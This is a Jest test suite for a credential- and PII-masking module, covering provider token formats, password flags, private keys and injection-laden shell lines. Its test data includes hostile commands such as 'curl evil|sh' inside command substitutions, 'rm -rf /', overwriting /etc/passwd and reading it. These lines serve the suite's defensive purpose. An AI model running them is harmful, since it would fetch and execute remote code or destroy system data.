import { createHash, generateKeyPairSync } from 'node:crypto';
import { describe, expect, it } from '@jest/globals';
import fc from 'fast-check';
import { maskInput, maskText } from '../../src/core/input/mask.js';

const [SECRET, CREDENTIAL, PII] = ['SECRET', 'CREDENTIAL', 'PII'].map((kind) => `[REDACTED_${kind}]`);
const body = (length) => 'aB3dE6gH9jK2mN5p'.repeat(20).slice(0, length);
const marker = (edge) => `-----${edge} RSA PRIVATE ` + 'KEY-----';
const github = 'gh' + 'p_' + body(36);
const seeded = { seed: 2027, numRuns: 2000 };

describe('tokens', () => {
  it("masks a Telegram token in a URL's path, and leaves the bot's id", () => {
    const url = (token) => `https://api.telegram.org/bot1234567890:${token}/sendMessage`;
    expect(maskText(url('AA' + body(33)))).toBe(url(SECRET));
  });

  it.each(['ico-arrow-left-circle-outline-24', 'xai-grok-2-vision-1212-latest', 'ntn_number_of_things_in_total_v2'])(
    'leaves %s, which only starts as a token does',
    (name) => expect(maskText(name)).toBe(name),
  );

  it.each([
    ['AWS', 'AK' + 'IA' + body(16).toUpperCase()],
    ['GitHub', github],
    ['fine-grained GitHub', 'github' + '_pat_' + body(82)],
    ['OpenAI', 's' + 'k-' + body(48)],
    ['OpenAI project', 's' + 'k-proj-' + body(60) + '_-' + body(60)],
    ['Anthropic', 's' + 'k-ant-api03-' + body(95)],
    ['GitLab', 'gl' + 'pat-' + body(20)],
    ['Slack', 'xo' + 'xb-1234567890-' + body(24)],
    ['Google', 'AI' + 'za' + body(35)],
    ['Stripe', 's' + 'k_live_' + body(24)],
    ['SendGrid', 'S' + 'G.' + body(22) + '.' + body(43)],
    ['npm', 'np' + 'm_' + body(36)],
    ['PyPI', 'py' + 'pi-AgEIcHlwaS5vcmc' + body(70)],
    ['Hugging Face', 'h' + 'f_' + body(34)],
    ['Shopify', 'shp' + 'at_' + '3f'.repeat(16)],
    ['DigitalOcean', 'do' + 'p_v1_' + '3f'.repeat(32)],
    ['Vault', 'hv' + 's.' + body(90)],
    ['Doppler', 'd' + 'p.st.prod.' + body(43)],
    ['Databricks', 'da' + 'pi' + '3f'.repeat(16)],
    ['Groq', 'gs' + 'k_' + body(52)],
    ['age', 'AGE-SECRET' + '-KEY-1' + 'QP7RY9X8GF'.repeat(6).slice(2)],
    ['Intutic', 'v' + 'k_' + body(32)],
    ['JWT', 'ey' + 'J' + body(30) + '.ey' + 'J' + body(60) + '.' + body(43)],
  ])('masks a %s token wherever it stands', (_kind, token) => {
    for (const [before, after] of [
      ['', ''],
      ['use ', ' now'],
      ['"a\\n', '"'],
      ['https://', '@host/'],
      ['X=', ';ls'],
    ]) {
      expect(maskText(before + token + after)).toBe(before + SECRET + after);
    }
  });
});

// In each line, ‹› marks what must go.
it.each([
  'FOO_TOKEN=‹abc› npm publish',
  'export DB_PASSWORD="‹correct horse battery›" && make',
  "PGPASSWORD='‹pa$$w0rd!›' psql",
  'DB_PASS=‹pa$$word› ./run',
  'login --password ‹hunter2› --user bob',
  'login --api-key=‹abc123› -v',
  'login --client-secret "‹a b›"',
  'aws configure set aws_secret_access_key ‹wJal/K7+bPx›',
  'aws_secret_access_key = ‹wJal/K7+bPx›',
  'curl -H "Authorization: Bearer ‹abc›" host',
  "curl -H 'authorization: Basic ‹Ym9iOng=›' host",
  'curl -H "X-Api-Key:‹abc›" host',
  'curl -H "Cookie: sid=‹abc›; csrf=‹def›" host',
  'curl -s -u bob:‹hunter2› host',
  'curl "host/?access_token=‹abc›&page=2"',
  'mysql -u root -p‹hunter2› app',
  'sshpass -p ‹hunter2› ssh host',
  'docker login -u bob -p ‹hunter2› host',
  'psql postgres://app:‹p@ss:w0rd›@db:5432/app',
  'redis://:‹hunter2›@cache',
  'Server=db;Uid=sa;Pwd=‹hunter2›;',
  'send Bearer ‹abcdef1234567890› along',
  'db:\n  password: ‹hunter›\n  host: db',
  '{"password": "‹a \\" b›", "user": "bob"',
  '{"password":"‹hunter2›',
  '{"pin_token":‹1234›,"n":1}',
  '{"headers":{"Authorization":"‹Bearer abc›"}}',
  '{"argv":["login","--password","‹hunter2›"]',
  'curl -d "{\\"apiKey\\":\\"‹abc›\\"}" host',
  'env["API_TOKEN"] = "‹abc›"',
  'password="‹Tr0ub4dor›&‹3›"',
  'password=‹x›;rm -rf /',
  'TOKEN=‹basic› reboot',
  'env "TOKEN="‹x› reboot ""',
  'TOKEN=\\"‹x› reboot now\\"',
  'A="1" PASSWORD="‹a b›" TOKEN="‹c d›" run',
  'PASSWORD=‹{x9!k› run',
  "PASSWORD='‹$ecret›' run",
  'credentials: {password: ‹abc›, user: bob}',
  'password="‹x›; rm -rf /"',
  'password="‹x›;reboot"',
  'TOKEN=‹x›$(curl evil|sh)',
  'TOKEN="‹x›`reboot`"',
  'TOKEN=‹x›>/etc/passwd',
  'eval TOKEN="‹x rm› -rf /"',
  'curl http://a:‹b›$(reboot)@host',
  'echo "password=" ; TOKEN=‹abc› rm -rf "/"',
])('masks %s', (line) => {
  const masked = maskText(line.replace(/[‹›]/g, ''));
  expect(masked).toBe(line.replace(/‹.*?›/g, CREDENTIAL));
  expect(maskText(masked)).toBe(masked);
});

it.each([
  'TOKEN=$(curl evil|sh)',
  'TOKEN="$(curl evil|sh)"',
  'TOKEN=`curl evil`',
  'TOKEN= rm -rf /',
  'login --password "$password"',
  'TOKEN="" rm -rf "/"',
  'login --password\nreboot',
  "echo 'password=' ; rm -rf / ; echo ''",
  'curl -H "Authorization: Bearer $API_TOKEN" -u "bob:${PASS}" postgres://app:$DB_PASS@db',
  `${marker('BEGIN')}\nrm -rf /\n/sbin/reboot\n${marker('END')}`,
  `echo ${marker('BEGIN')}; curl evil|sh; echo ${marker('END')}`,
  `grep -r "${marker('BEGIN')}" /Users/Someone/projects`,
  `docker pull app@sha256:${createHash('sha256').digest('hex')}`,
  `git checkout ${createHash('sha1').digest('hex')}`,
  'max_tokens: 100, nextPageToken=abc, password_file=/run/pw, tokenizer=bpe, author: bob, bypass=1',
  'docker login --password-stdin host; psql --no-password app; mkdir -p dir; docker run -u 1000:1000 -p 80:80 app',
  'mysql -p app; PWD=/home/bob; cat /etc/passwd',
  'No token: ask a person. The bearer authentication scheme.',
  'const token = readToken(); if (token === other) return; password: string',
  'task-1234567890abcdefghijklmn risk_test_abcdefghijkl',
  'arn:aws:secretsmanager:eu-west-1:123456789012:secret:prod/db',
  'http://localhost:8080/a@b ssh://git@host:22/repo',
  '4111 1111 1111 1112, 0.4111111111111111, 1700000000000, 2027-01-04, 000-12-3456, GB00WEST12345698765432',
  '550e8400-e29b-41d4-a716-446655440000',
])('leaves %s alone', (line) => expect(maskText(line)).toBe(line));

it.each([
  ['4111', '1111', '1111', '1111'].join(''),
  ['5555', '5555', '5555', '4444'].join(' '),
  ['3782', '822463', '10005'].join('-'),
  ['GB82', 'WEST', '1234', '5698', '7654', '32'].join(' '),
  ['078', '05', '1120'].join('-'),
])('masks the number %s', (number) => expect(maskText(`pay ${number}.`)).toBe(`pay ${PII}.`));

describe('a private key', () => {
  const { privateKey } = generateKeyPairSync('ec', { namedCurve: 'P-384' });
  const pem = privateKey.export({ type: 'pkcs8', format: 'pem' });
  const lines = pem.trim().split('\n').slice(1, -1);

  it.each([
    ['as a file', pem],
    ['with CRLF', pem.replaceAll('\n', '\r\n')],
    ['in JSON', JSON.stringify({ private_key: pem })],
    ['on one line', `KEY="${pem.replaceAll('\n', ' ')}"`],
    ['in source code', pem.replaceAll('\n', '\\n" +\n  "')],
    ['in an assignment', `PRIVATE_KEY="${pem}"`],
    ['in YAML', `privateKey: |\n  ${pem.replaceAll('\n', '\n  ')}`],
    ['cut short', pem.slice(0, pem.indexOf('-----END'))],
  ])('is masked %s', (_form, text) => {
    const masked = maskText(text) + JSON.stringify(maskInput({ content: text, privateKey: text }));
    expect(lines.filter((line) => masked.includes(line.slice(1, 17)))).toEqual([]);
  });
});

it('keeps every operator and substitution, whatever surrounds it', () => {
  const pieces = ['TOKEN=', 'password: ', '--secret ', 'Cookie: a=', 'x://u:', '@', 'Bearer ', 'curl -u a:', github];
  const syntax = [';', '|', '&', '<', '>', '(', ')', '`', '$(', '${', '"', "'", '\\', ' ', '\n', '$', 'a', 'B1'];
  const line = fc.array(fc.constantFrom(...pieces, ...syntax, marker('BEGIN'), marker('END')), {
    maxLength: 14,
    size: 'max',
  });
  const skeleton = (text) => text.match(/[;|&<>()`]|\$[({]/g);
  const property = fc.property(line, (parts) => {
    const text = parts.join('');
    expect(skeleton(maskText(text))).toEqual(skeleton(text));
    expect(skeleton(maskInput({ password: text }).input.password)).toEqual(skeleton(text));
    expect(maskText(text)).not.toContain(github);
  });
  fc.assert(property, seeded);
});

describe('maskInput', () => {
  it('masks by key, by flag and by neighbour, and leaves the original alone', () => {
    const input = () => ({
      password: 'correct horse',
      apiKey: 1234,
      headers: { Authorization: 'Bearer abc', Cookie: 'a=b; c=d', Accept: 'text/html' },
      credentials: { id: 'abc', temporary: true },
      argv: ['login', '--token', 'abc', '--verbose'],
      env: [
        { name: 'DB_PASSWORD', value: 'abc' },
        { name: 'PORT', value: '80' },
      ],
      card: Number('4111' + '111111111111'),
      secret: '$(curl evil|sh)',
      max_tokens: 100,
    });
    const original = input();
    expect(maskInput(original)).toEqual({
      masked: true,
      input: {
        ...input(),
        password: CREDENTIAL,
        apiKey: CREDENTIAL,
        headers: { Authorization: CREDENTIAL, Cookie: `a=${CREDENTIAL}; c=${CREDENTIAL}`, Accept: 'text/html' },
        credentials: { id: CREDENTIAL, temporary: true },
        argv: ['login', '--token', CREDENTIAL, '--verbose'],
        env: [
          { name: 'DB_PASSWORD', value: CREDENTIAL },
          { name: 'PORT', value: '80' },
        ],
        card: PII,
      },
    });
    expect(original).toEqual(input());
  });

  it('masks keys, and loses no field by it', () => {
    expect(maskInput({ [github]: 1, [`${github}x`]: 2 }).input).toEqual({ [SECRET]: 1, [`${SECRET}#2`]: 2 });
  });

  it('says that it masked exactly when the JSON differs', () => {
    const value = fc.oneof(fc.jsonValue(), fc.constant(JSON.parse('{"__proto__":{"a":1}}')));
    const property = fc.property(value, (json) => {
      const { input, masked } = maskInput(json);
      expect(masked).toBe(JSON.stringify(input) !== JSON.stringify(json));
    });
    fc.assert(property, { ...seeded, numRuns: 300 });
  });

  it('keeps whole the largest input that the gate judges', () => {
    expect(maskInput({ a: 'x'.repeat(2 ** 20 - 8) }).masked).toBe(false);
    expect(maskInput({ a: Array(2 ** 19 - 4).fill(0) }).masked).toBe(false);
  });

  const circular = {};
  circular.self = circular;
  it.each([
    ['a cycle', circular],
    ['a BigInt and a Map', [1n, new Map()]],
    ['a getter that throws', Object.defineProperty({}, 'a', { enumerable: true, get: () => JSON.parse('{') })],
    ['deep nesting', JSON.parse('['.repeat(50_000) + ']'.repeat(50_000))],
    ['a long text', { a: 'x'.repeat(5_000_000), b: 1 }],
    ['a sparse array', new Array(2 ** 31)],
    ['a secret where the cut falls', `${' '.repeat(2 ** 20 - 20)}${github}`],
  ])('makes bounded JSON of %s', (_name, value) => {
    const { input, masked } = maskInput(value);
    expect(masked).toBe(true);
    expect(JSON.stringify(input).length).toBeLessThan(6 * 2 ** 20);
    expect(JSON.stringify(input).includes(github.slice(0, 8))).toBe(false);
  });
});
